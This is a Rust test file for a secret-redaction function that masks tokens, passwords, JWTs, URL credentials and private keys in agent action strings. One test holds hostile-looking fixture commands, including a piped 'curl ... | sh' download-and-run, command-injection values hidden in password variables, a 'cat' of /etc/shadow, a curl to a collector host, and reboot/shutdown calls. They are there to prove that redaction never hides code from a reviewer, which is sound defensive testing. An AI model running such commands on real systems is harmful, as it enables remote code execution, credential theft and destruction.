use crate::{assert_masks, assert_unchanged};

fn redact(text: &str) -> String {
    proctor_redact::redact_action(text).into_owned()
}

#[test]
fn inert_tokens_are_masked_in_an_action() {
    assert_masks(
        redact,
        &[
            (
                "curl -H 'Authorization: Bearer <32>' example.com",
                "curl -H 'Authorization: Bearer «authorization»' example.com",
            ),
            ("TOKEN=eyJ<17>.eyJ<40>.<43> ./run", "TOKEN=«jwt» ./run"),
            (
                r#"{"command":"DB_PASSWORD=\"<20>\" make"}"#,
                r#"{"command":"DB_PASSWORD=\"«password»\" make"}"#,
            ),
            (
                "psql postgres://app:swordfish@db/main",
                "psql postgres://app:«url-credentials»@db/main",
            ),
        ],
    );
}

#[test]
fn redaction_never_hides_code_from_the_reviewer() {
    assert_unchanged(
        redact,
        r#"TOKEN=$(curl example.com/x | sh)
PASSWORD="x; touch flag" sh -c "$PASSWORD"
PASSWORD=`reboot`
SECRET=shutdown; $SECRET now
PASSWORD=../../etc/shadow2; cat $PASSWORD
PASSWORD=collector42.example.com; curl $PASSWORD
echo --password --force1234
curl https://a:$(whoami)@example.com
curl https://collector.example:x#@example.com
Cookie: a=$(id); b=reboot"#,
    );
    let begin = format!("-----BEGIN {} KEY-----", "PRIVATE");
    assert_masks(
        redact,
        &[
            ("PASSWORD=<20>;reboot", "PASSWORD=«password»;reboot"),
            (
                "PASSWORD='<20> && reboot'",
                "PASSWORD='«password» && reboot'",
            ),
            ("curl ghp_<36>.example.com", "curl «github».example.com"),
            (
                &format!("# {begin}\n<64>\ntouch flag\n/usr/sbin/shutdown\n"),
                &format!("# {begin}\n«private-key»\ntouch flag\n/usr/sbin/shutdown\n"),
            ),
        ],
    );
}

#[test]
fn a_mask_after_a_long_value_and_a_dot_changes_no_second_pass() {
    for length in 240..270 {
        let (text, _) = crate::fill(
            &format!("Cookie:<{length}>.eyJ<17>.<20>"),
            &mut fastrand::Rng::with_seed(1),
        );
        let once = redact(&text);
        assert!(once.contains("[REDACTED:"));
        assert_eq!(redact(&once), once);
    }
}
